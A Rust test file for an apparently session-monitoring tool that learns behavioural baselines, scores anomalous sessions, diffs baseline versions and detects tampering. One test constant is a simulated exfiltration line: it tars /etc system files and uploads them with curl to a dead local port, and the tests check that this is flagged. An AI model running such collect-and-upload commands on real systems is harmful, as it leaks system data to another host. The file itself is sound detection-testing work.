//! Baselines. Each kind of session is recorded once and copied; `cargo xtask eval` has varied ones.

use serde_json::Value;

use crate::copies;
use crate::lab::{Lab, fail, lines, stderr, succeed};

const WORK: &str = "cat notes.txt > /dev/null; sort notes.txt > sorted.txt";
/// Nothing listens there.
const STRAYING: &str = "cat notes.txt > /dev/null; tar cf /tmp/notes.tar /etc/os-release /etc/group 2> /dev/null; curl -s -T /tmp/notes.tar 127.0.0.1:9 || true";
const RULE: &str = "-- title: A rare start\n-- severity: info\nselect seq, exe as key from execs where rarity(session_id, 'start', parent_exe, exe) > 0.9";

fn said(command: &mut std::process::Command) -> String {
    let output = command.output().unwrap();
    assert!(output.status.success(), "{}", stderr(&output));
    stderr(&output)
}

fn learn(lab: &Lab, options: &[&str]) -> String {
    said(lab.porthole(&["baseline", "learn", "--profile", "p"]).args(options))
}

fn record(lab: &Lab, options: &[&str], script: &str) -> String {
    said(&mut lab.shell(&[&["--profile", "p"], options].concat(), script))
}

fn copy(lab: &Lab, count: usize) {
    copies::of_last_session(&lab.path("store"), &lab.path("config"), count).unwrap();
}

fn column(rows: &[Value], name: &str) -> Vec<String> {
    rows.iter().map(|it| it[name].as_str().unwrap_or_default().to_owned()).collect()
}

#[test]
fn a_chain_of_rare_steps_is_flagged_live_and_explains_itself() {
    let lab = Lab::new();
    lab.write("notes.txt", "b\na\n");
    lab.write("rules/rare_start.sql", RULE);
    assert!(record(&lab, &["--name", "first"], WORK).contains("`p` has no baseline"));
    assert!(learn(&lab, &[]).contains("it knows 1 of the 20 sessions"));
    assert!(
        said(&mut lab.porthole(&["baseline", "score", "first"])).contains("too little history")
    );
    assert_eq!(
        lines(
            &lab,
            "select distinct rarity(session_id, 'start', parent_exe, exe) as it from execs"
        ),
        ["null"]
    );
    copy(&lab, 39);
    assert!(learn(&lab, &[]).contains("baseline 2 of `p`, from 40 sessions"));
    let usual = lab.list(&["baseline", "show", "--profile", "p"]);
    assert!(usual.iter().any(|it| it["program"] == "sort"
        && it["object"] == "/workspace/*.txt"
        && it["sessions"] == 40));

    // One new program is no chain.
    record(&lab, &["--name", "novel"], &format!("{WORK}; wc -l notes.txt"));
    assert_eq!(lab.list(&["baseline", "score", "novel"]), [Value::Null; 0]);
    record(&lab, &["--name", "straying", "--rules", "rules"], STRAYING);
    let scored = lab.list(&["baseline", "score", "straying"]);
    let summary = column(&scored, "summary").concat();
    assert!(
        scored.len() == 1 && summary.contains("`dash` started `curl`: 0 of 40 sessions"),
        "{summary}"
    );
    assert!(summary.contains("`curl` reached `127.0.0.1:9`: 0 of 40 sessions"), "{summary}");
    assert_eq!(
        lines(
            &lab,
            "select name from findings join sessions using (session_id) where rule = 'baseline_anomaly'"
        ),
        ["straying"]
    );
    assert_eq!(
        lines(&lab, "select exe from findings where rule = 'rare_start' order by 1"),
        ["/usr/bin/curl", "/usr/bin/tar"]
    );
    assert_eq!(
        lines(
            &lab,
            "select distinct rarity(session_id, 'read', exe, path) as it from files where path = '/workspace/notes.txt' and exe like '%/cat'"
        ),
        ["0.0"]
    );
    fail(
        &mut lab.porthole(&["baseline", "score", "straying", "--fail-on", "medium"]),
        1,
        "1 finding",
    );
}

#[test]
fn versions_show_drift_leave_out_suspects_and_go_with_an_erased_session() {
    let lab = Lab::new();
    lab.write("notes.txt", "b\na\n");
    lab.write(
        "rules/bad.sql",
        "-- title: Bad\n-- severity: high\nselect seq from execs where exe like '%/tac'",
    );
    record(&lab, &["--local", "--name", "old"], WORK);
    copy(&lab, 19);
    learn(&lab, &[]);
    record(
        &lab,
        &["--local", "--name", "new", "--label", "image=2"],
        "cat notes.txt > /dev/null; sleep 1; uniq notes.txt > sorted.txt",
    );
    copy(&lab, 19);
    learn(&lab, &["--label", "image=2"]);
    let starts = |options: &[&str]| {
        let changes = Vec::from_iter(
            lab.list(&[&["baseline", "diff"], options].concat())
                .into_iter()
                .filter(|it| it["kind"] == "start"),
        );
        Vec::from_iter(
            column(&changes, "change")
                .iter()
                .zip(column(&changes, "what"))
                .map(|(change, what)| format!("{change}: {what}")),
        )
    };
    assert_eq!(
        starts(&["--profile", "p"]),
        [
            "new: `dash` started `sleep`",
            "new: `dash` started `uniq`",
            "gone: `dash` started `sort`"
        ]
    );
    assert_eq!(starts(&["--session", "new"])[0], "new: `dash` started `uniq`");

    record(&lab, &["--local", "--rules", "rules"], "tac notes.txt");
    let told = learn(&lab, &[]);
    assert!(
        told.contains("with an open high finding, or a true one: 1")
            && told.contains("from 40 sessions"),
        "{told}"
    );
    let finding = lab.row("select finding_id from findings where rule = 'bad'");
    succeed(&mut lab.porthole(&[
        "triage",
        finding["finding_id"].as_str().unwrap(),
        "--as",
        "benign",
        "--reason",
        "ours",
    ]));
    assert!(learn(&lab, &[]).contains("baseline 4 of `p`, from 41 sessions"));

    assert!(
        said(&mut lab.porthole(&["erase", "old", "--reason", "asked"])).contains("removed too: 3")
    );
    fail(
        &mut lab.porthole(&["baseline", "show", "--profile", "p", "--version", "1"]),
        2,
        "it has 2",
    );
    succeed(&mut lab.porthole(&["verify"]));
    let file =
        std::fs::read_dir(lab.path("store/baselines")).unwrap().next().unwrap().unwrap().path();
    std::fs::write(&file, "another").unwrap();
    assert_eq!(lab.porthole(&["verify"]).output().unwrap().status.code(), Some(1));
    fail(
        &mut lab.porthole(&["baseline", "score", "new"]),
        1,
        "its digest is not the one in the access log",
    );
    fail(
        &mut lab.porthole(&["baseline", "learn", "--profile", "q"]),
        2,
        "no session has the profile `q`",
    );
}
